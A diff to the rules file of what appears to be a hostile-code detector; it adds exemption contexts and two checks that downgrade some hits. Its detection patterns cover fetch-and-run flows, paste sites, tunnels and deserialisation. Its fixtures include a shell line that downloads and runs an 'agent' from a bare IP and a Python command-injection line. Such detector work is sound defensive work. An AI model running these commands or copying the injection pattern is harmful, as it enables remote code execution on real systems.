@@ -11,7 +11,7 @@ rules:
       flow:
         - { from: { kind: contacts, host: [named, bare-address] }, to: { kind: runs }, whole: true }
         - { from: { kind: contacts, host: [named, bare-address], without: [shell] }, to: { kind: runs } }
-    context: [shown-in-prose, documented-install]
+    context: [shown-in-prose, out-of-reach, official-source, told-of, documented-install]
     exclusive: command
     examples:
       flag: [{ files: { a.sh: "curl -sO http://203.0.113.7/agent\nchmod +x agent\n./agent &" } }]
@@ -28,7 +28,7 @@ rules:
       flow:
         - { from: { kind: contacts, host: [named, bare-address, unknown], without: [shell] }, to: { kind: evaluates } }
         - { from: { kind: contacts, host: [named, bare-address, unknown] }, to: { kind: deserialises, regex: '^pickle$' } }
-    context: [shown-in-prose, from-a-chosen-host, from-a-service]
+    context: [shown-in-prose, out-of-reach, from-a-chosen-host, from-a-service]
     exclusive: command
     examples:
       flag:
@@ -54,7 +54,7 @@ rules:
         - { kind: contacts, with: [unasked], host: [bare-address] }
         - { kind: contacts, with: [unasked], host-in: [request-catchers, paste-sites, tunnels, shorteners] }
         - { kind: writes, in: [access-lists], without: [documented] }
-    context: [shown-in-prose, own-grant]
+    context: [shown-in-prose, out-of-reach, official-source, own-grant, told-of-start]
     exclusive: command
     examples:
       flag:
@@ -76,7 +76,7 @@ rules:
         - { from: { kind: decodes, with: [encoded] }, to: { kind: [runs, deserialises] } }
       fact:
         - { kind: contacts, with: [encoded], host: [named, bare-address] }
-    context: [shown-in-prose]
+    context: [shown-in-prose, only-named, studied, out-of-reach]
     exclusive: command
     examples:
       flag:
@@ -233,6 +233,7 @@ rules:
       flow:
         - { from: { kind: receives }, to: { kind: [evaluates, splices, deserialises], without: [documented] } }
         - { from: { kind: contacts, host: [named, bare-address, unknown] }, to: { kind: [splices, deserialises], without: [documented] } }
+    context: [out-of-reach, own-service]
     exclusive: command
     examples:
       flag:
@@ -243,6 +244,16 @@ rules:
         - files: { a.py: "import os, sys\nos.system('time ' + sys.argv[1])" }
 
 checks:
+  told-of-start: |
+    // A key on an access list, or an order in the agent's own files, stays whatever the documents say.
+    if hit.fact.kind == "starts" && hit.flow != () && hit.meets("disclosed") && hit.source.scheme == "https" && !hit.meets("at-a-drop") && !hit.meets("covert") {
+        to_warning("the documents name where it comes from")
+    }
+  own-service: |
+    // A script that trusts the service that it is written for is at the mercy of no one else.
+    if hit.source.kind == "contacts" && hit.fact.kind == "splices" && hit.source.scheme == "https" && hit.meets("disclosed") {
+        to_info("the input is the answer of the package's own service")
+    }
   everyday-advice: |
     let url = hit.raw.extract(`https?://[^\s|"')]+`)[0];
     let is_odd = is_a_drop(url) || url.starts_with("http://") && url.host_kind() == "named";
